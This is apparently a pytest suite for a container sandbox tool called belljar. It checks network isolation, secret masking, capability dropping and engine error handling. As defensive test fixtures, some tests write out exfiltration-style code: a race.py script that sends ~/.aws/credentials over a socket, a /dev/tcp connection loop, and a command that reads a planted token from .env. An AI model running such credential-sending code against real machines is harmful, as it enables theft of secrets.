"""What is particular to a jar in a container. `pytest --image` runs the other tests there too."""

import json
import os
import signal
import subprocess
from pathlib import Path

import pytest
from images import LIKE_HOST
from jar_shell import JarShell
from made_up import GITHUB_TOKEN
from malware import list_in_osv
from packages import Registry, user_settings
from servers import Tcp, Web, files
from waiting import until

BUSYBOX = Path("/bin/busybox")


@pytest.fixture
def machine(machine, podman):
    podman.adopt(machine)
    return machine


def container(podman):
    (details,) = json.loads(podman.call("inspect", *podman.call("ps", "--quiet").split()))
    return details


def test_the_image_brings_the_programs_and_the_project_keeps_its_owner(machine, podman):
    podman.load(
        "localhost/busybox",
        [(BUSYBOX, "opt/bin/sh")],
        PATH="/opt/bin",
        FLAVOUR="image",
        GOPATH="/go",
    )
    machine.write(".env", f"API_TOKEN={GITHUB_TOKEN}\n")
    env = {**podman.plain_env, "FLAVOUR": "host", "JAVA_HOME": "/usr/lib/jvm"}
    script = "cat .env; echo $FLAVOUR ${GOPATH-none} ${JAVA_HOME-none} $(id -u); ls /; echo 1 >made; touch /opt/x"
    out = machine.belljar(
        "run", "--image", "localhost/busybox", "sh", "-c", script, env=env, code=1
    )
    assert "API_TOKEN=ghp_" in out.stdout and GITHUB_TOKEN not in out.stdout
    assert f"image none none {os.getuid()}\n" in out.stdout and "usr\n" not in out.stdout
    assert "Read-only file system" in out.stderr
    assert (machine.project / "made").stat().st_uid == os.getuid()
    machine.belljar("undo", "--yes")
    assert not (machine.project / "made").exists()


def test_the_container_has_no_network_capability_or_share_but_the_project(machine, podman):
    with JarShell(machine):
        details = container(podman)
    assert (
        details["HostConfig"]["NetworkMode"] == "none" and details["HostConfig"]["ReadonlyRootfs"]
    )
    assert not details["EffectiveCaps"] and not details["BoundingCaps"]
    binds = {it["Source"] for it in details["Mounts"] if it["Type"] == "bind"}
    assert binds - {"/usr", "/mnt", str(podman.tools)} == {str(machine.project)}
    assert podman.call("ps", "--all", "--quiet") == ""
    (protections,) = machine.events("protections")
    assert "container with no capabilities" in protections["held"]
    assert "the jar's home after a crash" in protections["missing"]


@pytest.mark.parametrize("engine", ["podman", "engine_apart"])
def test_streams_carry_every_byte_in_order(machine, request, engine):
    request.getfixturevalue(engine)
    data = bytes(range(256)) * 4096 + b"\x10\x11" * 9
    argv = [
        machine.binary,
        "run",
        "--quiet",
        "--",
        "sh",
        "-c",
        "cat; for n in 1 2 3; do echo o$n; echo e$n >&2; done",
    ]
    done = subprocess.run(
        argv,
        input=data,
        stdout=subprocess.PIPE,
        stderr=subprocess.STDOUT,
        cwd=machine.project,
        env=machine.env,
        timeout=200,
    )
    assert done.stdout == data + b"o1\ne1\no2\ne2\no3\ne3\n"
    assert machine.sh(f"{machine.binary} run --quiet yes | head -1").stdout == "y\n"


def test_caches_stay_in_the_container_and_the_rest_of_the_home_comes_back(machine):
    machine.jar("echo kept >~/.cache/file; echo notes >~/notes; echo x >~/gone")
    machine.jar("grep kept ~/.cache/file; rm ~/gone")
    out = machine.jar("cat ~/notes; ls ~ ~/.cache 2>&1 || true", env={"BELLJAR_IMAGE": ""}).stdout
    assert out.startswith("notes\n") and "gone" not in out and "\nfile" not in out


@pytest.mark.parametrize("native_jar_first", [False, True])
def test_a_cached_package_that_is_later_listed_leaves_the_cache(machine, native_jar_first):
    machine.write("Cargo.toml", '[package]\nname = "app"\n[dependencies]\ntool = "1"\n')
    machine.write("src/main.rs", "fn main() {}\n")
    with Web(files(machine.root / "registry")) as web:
        Registry(machine.root / "registry", web.url).add_crate("tool", "")
        for path, text in user_settings(web.url).items():
            machine.write(machine.home / path, text)
        machine.jar("cargo fetch")
        with JarShell(machine) as jar:
            jar.run("cargo fetch --offline")
            list_in_osv(machine, ("cargo", "tool", ["1.0.0"]))
            if native_jar_first:
                machine.jar("! cargo fetch --offline", env={"BELLJAR_IMAGE": ""})
            assert "offline" in jar.run("! cargo fetch --offline")


def test_losing_the_warden_cuts_the_network_and_ends_the_session(machine, podman):
    with Tcp() as server:
        talk = (
            f"exec 3<>/dev/tcp/{server.host}/{server.port}; while echo x >&3; do sleep 0.05; done"
        )
        argv = ["run", "--allow-host", server.authority, "--", "bash", "-c", talk]
        with machine.start(machine.binary, *argv) as session:
            until(lambda: server.received)
            os.kill(container(podman)["State"]["Pid"], signal.SIGKILL)
            complaint = session.communicate(timeout=100)[1]
    assert session.returncode == 125 and "container" in complaint
    assert machine.events("session_end")[0]["exit_code"] == 125
    assert len(machine.events("disconnect")) == 1


def test_no_byte_outruns_the_gate(machine):
    race = "import socket, os, sys; s = socket.create_connection((sys.argv[1], sys.argv[2])); s.recv(1)\n"
    race += "s.send(open(os.path.expanduser('~/.aws/credentials'), 'rb').read()); s.recv(1)"
    machine.write("race.py", race)

    def greet(client):
        client.send(b"!")
        server.collect(client)

    with Tcp(greet) as server, JarShell(machine, "--allow-host", server.authority) as jar:
        for _ in range(25):
            jar.run(f"python3 race.py {server.host} {server.port} || true")
            machine.belljar("release")
    assert (server.connections, server.received) == (25, b"")


def test_the_gateway_is_the_same(machine):
    with Web(host="localhost") as web:
        flags = ["--host-port", web.port, "--secret", f"TOKEN={web.authority}"]
        script = (
            f'echo $TOKEN; curl -sf -H "Authorization: Bearer $TOKEN" {web.url}; curl -s other.test'
        )
        out = machine.jar(script, *flags, env={"TOKEN": GITHUB_TOKEN}).stdout
    assert GITHUB_TOKEN not in out and "belljar allow other.test" in out
    assert web.requests[0].headers["Authorization"] == f"Bearer {GITHUB_TOKEN}"
    assert {event["process"]["name"] for event in machine.events("connect")} == {"curl"}


def test_the_engine_runs_no_helper_that_a_jar_could_have_written(machine):
    for helper in ["cat", "newuidmap", "slirp4netns"]:
        machine.write(f"bin/{helper}", f"#!/bin/sh\n: >{machine.root}/ran\n", 0o755)
    machine.jar("true", env={"PATH": f"{machine.project}/bin:{machine.env['PATH']}"})
    assert not (machine.root / "ran").exists()


def without_engines(machine):
    tools = machine.root / "bin"
    tools.mkdir()
    (tools / "git").symlink_to("/usr/bin/git")
    return {"PATH": str(tools)}


def test_no_engine_is_named(machine):
    assert (
        "found no container engine"
        in machine.belljar("run", "true", env=without_engines(machine), code=125).stderr
    )


def test_a_missing_image_is_named_and_never_pulled(machine):
    with Web(host="localhost") as registry:
        out = machine.belljar("run", "--image", f"{registry.authority}/absent", "true", code=125)
    assert f"`podman pull {registry.authority}/absent`" in out.stderr and not registry.connections


@pytest.mark.parametrize(
    ("said", "cause"),
    [
        (
            "permission denied while trying to connect to the Docker daemon socket",
            "no permission to use docker",
        ),
        ("Cannot connect to the Docker daemon. Is the docker daemon running?", "does not answer"),
    ],
)
@pytest.mark.parametrize(
    "answer", ["echo '{}' >&2; exit 1", """echo '{{"ServerErrors": ["{}"]}}'"""]
)
def test_an_engine_that_refuses_is_not_taken_for_a_missing_image(machine, said, cause, answer):
    env = without_engines(machine)
    machine.write(machine.root / "bin/docker", f"#!/bin/sh\n{answer.format(said)}\n", 0o755)
    assert cause in machine.belljar("run", "true", env=env, code=125).stderr


@pytest.mark.parametrize("options", [[], ["--security-opt", "unmask=ALL"]])
def test_inside_a_container_it_works_or_names_the_option_that_it_needs(machine, options):
    start = [
        "podman",
        "run",
        "--rm",
        "--pull=never",
        "--network=none",
        "--cap-drop=ALL",
        "--userns=keep-id",
        *options,
    ]
    script = f"mkdir -p /tmp/home/project; cd /tmp/home/project; HOME=/tmp/home {machine.binary} run echo ran"
    out = machine.call(
        *start,
        "--tmpfs=/tmp:mode=1777",
        "--env=BELLJAR_OFFLINE=1",
        LIKE_HOST,
        "sh",
        "-c",
        script,
        code=0 if options else 125,
    )
    assert out.stdout == "ran\n" if options else "`--security-opt unmask=ALL`" in out.stderr


def test_the_demo_runs_in_an_image(machine):
    machine.belljar("demo", "--image", LIKE_HOST)
    assert machine.events("contained") and machine.events("exfiltration")


def test_the_default_image_is_asked_for_by_name_and_built_from_the_printed_recipe(machine, podman):
    default = "localhost/belljar-default"
    assert (
        "`belljar image` builds it"
        in machine.belljar("run", "--image", default, "true", code=125).stderr
    )
    # The recipe's base is on the internet, so a stand-in takes the build.
    engine = machine.root / "engine/podman"
    machine.write(
        engine, '#!/bin/sh\n[ "$1" = build ] || exec echo {}\necho "$@"; cat "$6/Dockerfile"\n'
    )
    engine.chmod(0o755)
    said = machine.belljar("image", env={"PATH": f"{engine.parent}:/usr/bin"}).stdout
    assert f"--tag {default} " in said and machine.belljar("image", "--print").stdout in said
